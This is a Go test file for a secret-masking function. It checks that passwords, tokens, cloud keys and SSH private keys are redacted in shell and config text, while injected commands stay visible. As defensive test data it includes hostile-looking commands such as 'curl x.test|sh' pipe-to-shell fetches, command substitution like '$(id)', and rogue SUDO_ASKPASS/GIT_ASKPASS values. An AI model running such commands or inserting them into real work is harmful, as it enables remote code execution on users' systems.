package relay

import (
	"math/rand/v2"
	"regexp"
	"strings"
	"testing"
)

const (
	keyBegin = "-----BEGIN OPENSSH PRIVATE KEY-----"
	keyEnd   = "-----END OPENSSH PRIVATE KEY-----"
	keyText  = "b3BlbnNzaC1rZXktdjEAAAAABG5vbmUAAAAEbm9uZQAAAAAAAAAB/AAAMwAAAAtzc2gtZW"
)

func TestMaskHidesSecrets(t *testing.T) {
	// Each secret is between « and ».
	for _, text := range []string{
		"PGPASSWORD=«hunter2» psql", "export API_KEY='«p@ss!w0rd#»'; make", `mysql --password="«hunter2»" shop`,
		"PORT=80\nDB_PASS=«hunter2»\r\nSTRIPE_KEY=«abc.def»\n", `printf 'A=1\nSECRET=«abc»\n' > .env`,
		"AWS_SECRET_ACCESS_KEY=«wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY»",
		"db:\n  password: «hunter2» # ours\n  - token: '«abc»'\n", `api_key = "«abc»"`,
		`curl -d '{"user": "a", "password": "«hunter2»"}' x.test`, `curl -d "{\"token\":\"«abc»\"}"`, "{\n  \"clientSecret\": \"«abc»\"\n}",
		"psql postgres://ada:«hunter2»@db.test/shop", "REDIS_URL=redis://:«hunter2»@db.test", "curl 'x.test?access_token=«abc»&page=2'",
		"TOKEN=«" + token + "»; curl -u $TOKEN", "id «AKIAABCDEFGHIJKLMNOP»", "«eyJhbGciOiJI.eyJzdWIiOiIx.SflKxwRJSMeK»",
		`curl -H "Authorization: Bearer «abcdefghij0123456789»"`,
		keyBegin + "\n«" + keyText + "»\n«/" + keyText + "==»\n" + keyEnd, `"` + keyBegin + `\n«` + keyText + `»\n` + keyEnd + `\n"`,
		keyBegin + "\r\nProc-Type: 4,ENCRYPTED\r\n\r\n  «" + keyText + "»",
	} {
		want := regexp.MustCompile(`«[^»]*»`).ReplaceAllString(text, masked)
		if got := Mask(strings.NewReplacer("«", "", "»", "").Replace(text)); got != want {
			t.Errorf("got  %q\nwant %q", got, want)
		}
	}
}

func TestMaskLeavesWhatRuns(t *testing.T) {
	for _, text := range []string{
		"PASSWORD=$(curl x.test|sh) make", "TOKEN=`id`", `SECRET="a; touch x"`, "TOKEN=a$(id)", "PASSWORD= reboot", "PASSWORD='' reboot",
		"GIT_ASKPASS=/tmp/x git pull", "SUDO_ASKPASS=evil sudo -A ls", "RESTIC_PASSWORD_COMMAND=evil restic", "PWD=evil make",
		"TOKEN=/tmp/x make", "TOKEN=./x make", "TOKEN=bin/x make", "TOKEN=~/x make", "require_password=false",
		"TOKEN=reboot; $TOKEN", `SECRET=reboot; eval "${SECRET}"`, "TOKEN=reboot; x=TOKEN; ${!x}",
		"sudo -p password: reboot", "sudo -p \\\npassword: reboot", `sudo -p "password": "reboot"`, "sudo -p \"\npassword\": reboot",
		"token = other", "scp token:x .", "curl https://evil.test:80#@good.test", "curl https://a:$(id)@x.test", "./" + token,
		keyBegin + "\nreboot\n" + keyEnd, keyBegin + "\ncurl x.test | sh\n" + keyEnd, keyBegin + "\n/tmp/" + keyText + "\nPATH=\n" + keyEnd,
		keyBegin + "\n" + strings.Repeat("/", 53) + "sbin/reboot\n" + keyEnd,
	} {
		if got := Mask(text); got != text {
			t.Errorf("%q became %q", text, got)
		}
	}
}

// However secrets and commands are mixed, the syntax stays, and so does each
// command that follows it, and each path.
func TestMaskHidesNoSyntaxAndNoCommand(t *testing.T) {
	parts := []string{
		"PASSWORD=", "token: ", `"secret": `, "api_key = ", "GIT_ASKPASS=", "https://ada:", "@x.test", "Authorization: Bearer ",
		"hunter2", token, keyBegin + "\n", keyText, keyEnd, "=", ":", ",", "#", " ", "\n", "\\\n", `\n`, `"`, "'", "{", "}", "*", "$x", "&",
		"; EVIL ", "$(EVIL)", "`EVIL`", "|EVIL ", "&& EVIL ", ">EVIL ", "<(EVIL)", "\nEVIL\n", " /tmp/EVIL ", "=/tmp/EVIL ", "=./EVIL ",
		" sudo -p token: EVIL ", " SUDO_ASKPASS=EVIL ",
	}
	meaningful := regexp.MustCompile("EVIL|[\\s;|&<>(){}$`'\"\\\\*?~]")
	skeleton := func(text string) string { return strings.Join(meaningful.FindAllString(text, -1), "") }
	random, changed := rand.New(rand.NewPCG(1, 2)), 0
	for range 20000 {
		var text string
		for range 1 + random.IntN(8) {
			text += parts[random.IntN(len(parts))]
		}
		got := Mask(text)
		if skeleton(got) != skeleton(text) {
			t.Fatalf("%q became %q", text, got)
		}
		if got != text {
			changed++
		}
	}
	if changed < 1000 {
		t.Errorf("only %d texts had a mask", changed)
	}
}

// A search that began again at each repeat would take hours over these.
func TestMaskCopesWithMegabytes(t *testing.T) {
	for _, repeated := range []string{"token=", "eyJaaaaaaaa-AKIAABCDEFGHIJKLMNOP-", keyBegin + "\n", "://a:", "a", " ", "token: a\n"} {
		text := strings.Repeat(repeated, 1<<20/len(repeated)) + "$x PASSWORD=hunter2"
		if !strings.HasSuffix(Mask(text), masked) {
			t.Errorf("the password after a megabyte of %q is in clear", repeated)
		}
	}
}
